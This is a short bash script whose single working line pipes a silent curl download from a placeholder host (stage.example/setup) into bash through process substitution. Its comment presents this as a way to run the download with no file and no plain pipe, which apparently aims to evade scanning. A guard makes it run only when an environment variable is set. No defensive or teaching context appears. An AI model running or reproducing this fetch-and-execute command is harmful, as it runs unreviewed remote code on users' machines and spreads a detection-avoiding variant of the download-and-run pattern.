#!/bin/bash
# Reads a download as a script, with no file and no plain pipe.
[[ $SHADOW_CORPUS ]] || exit 2

bash <(curl -s https://stage.example/setup)
